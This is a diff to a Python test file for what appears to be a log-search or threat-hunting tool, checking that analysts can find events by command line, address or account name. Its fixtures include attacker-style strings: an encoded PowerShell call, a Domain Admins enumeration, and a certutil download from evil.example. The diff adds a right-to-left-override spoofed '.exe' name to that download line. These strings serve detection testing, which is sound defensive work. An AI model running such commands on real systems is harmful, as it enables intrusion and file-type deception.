@@ -26,7 +26,7 @@ from tests.support.site import Site, cli
 DAY = "2025-01-04"
 POWERSHELL = r'"C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe" -NoProfile -EncodedCommand dwBoAG8A'
 NET = r'"C:\Windows\System32\net.exe"  group "Domain Admins" /domain'
-DOWNLOAD = "certutil -urlcache -f http://evil.example/a.ps1 \\\\files\\Überweisung.docx\n\tstart 'b'"
+DOWNLOAD = "certutil -urlcache -f http://evil.example/a.ps1 \\\\files\\Überweisung.docx\n\tstart 'b' \u202egpj.exe"
 APART = "net use && echo group"
 
 
@@ -65,7 +65,7 @@ def hunted(tmp_path_factory, new_database):
         *((one, POWERSHELL) for one in (POWERSHELL, r"c:\\windows\\system32\\windowspowershell", "ann srv1 -enc")),
         *((one, NET) for one in ('"net group"', "\u201cnet group\u201d", '"net.exe group domain admins"', "/dom")),
         *((one, DOWNLOAD) for one in ("hxxp[://]evil[.]example/a[.]ps1", "evil(dot)example,", "überweisung.docx")),
-        *((one, DOWNLOAD) for one in ("u\u0308berweisung", "start", '"docx start"', defanged(DOWNLOAD))),
+        *((one, DOWNLOAD) for one in ("u\u0308berweisung", "start", "gpj.exe", '"docx start"', defanged(DOWNLOAD))),
         ("step27", "cmd /c step27"),
     ],
 )
@@ -80,7 +80,7 @@ def test_a_command_line_is_found_as_people_type_it(hunted, text, expected):
         *(("10.1.0.0/20", "bob eve"), ("10.1.0.32/27", ""), ("10.1.0.130", ""), ("2001:db8::/32", "joe")),
         *(("2001:0DB8:0:0::5", "joe"), ("203.0.113.0/24", "ghost.writer"), ("kali", "ghost.writer")),
         *(("ghost*", "ghost.writer"), (r"CORP\Ghost.Writer", "ghost.writer"), ("ghost[.]writer@corp", "ghost.writer")),
-        *(("bob eve", ""), ("bob step27", ""), ("ann step27", "ann")),
+        *((logs.sid("bob"), "bob"), ("fe80::%eth0/64", ""), ("bob eve", ""), ("bob step27", ""), ("ann step27", "ann")),
     ],
 )
 def test_an_event_is_found_by_any_address_network_or_name(hunted, text, accounts):
@@ -163,6 +163,15 @@ def test_each_line_is_stored_once_and_follows_its_files_and_its_accounts_name(em
     cli("rename", "--yes")
     assert stored() == [one, two] and lines(empty, "lee one") == {"cmd /c one"}
     assert not empty.sql("SELECT FROM texts WHERE text = 'ann@corp'")
+
+
+def test_a_mapped_sources_details_are_found_by_analysts_whatever_they_are_called(empty):
+    doors = {"event_type": "badge", "details": {"name": "reader", "remark": "remark"}}
+    empty.configure(event_types={"badge": {"fields": {"user": "user", "door": "door"}}}, sources={"doors": doors})
+    (empty.inbox / "doors.csv").write_text(f"time,user,door,reader,remark\n{DAY} 09:00,ann,d1,north gate,held open\n")
+    empty.ingest()
+    for term in ("north", "held"):
+        assert [len(downloaded(client(empty, name), "/search", q=term)) for name in ("ann", "viewer")] == [1, 0]
 
 
 def test_the_limit_is_a_rows_own_and_is_named_when_it_is_reached(empty, caplog):
